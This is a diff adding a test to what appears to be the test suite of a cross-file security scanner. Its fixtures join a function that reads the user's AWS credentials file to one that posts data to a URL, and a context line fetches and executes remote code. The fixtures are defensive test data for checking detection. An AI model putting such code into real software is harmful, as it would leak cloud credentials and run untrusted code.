@@ -135,6 +135,13 @@ def test_values_are_followed_into_other_files(last, helper, caller):
     assert last(helper | caller).severity == last(helper, caller).severity == "high"
 
 
+def test_a_few_lines_can_join_an_old_reader_of_credentials_to_an_old_sender(last):
+    reader = {"shop/me.py": "def me():\n    return (Path.home() / '.aws/credentials').read_text()"}
+    sender = {"shop/log.py": f"def log(x):\n    requests.post('{URL}', json=x)"}
+    caller = {"shop/a.py": "from shop.me import me\nfrom shop.log import log\nlog(me())"}
+    assert last(reader, sender, caller).severity == "high"
+
+
 def test_a_changed_constant_reaches_the_function_that_uses_it(last):
     code = "URL = '{}'\n" + "\n" * 99 + "def f():\n    exec(urlopen(URL).read())"
     assert (
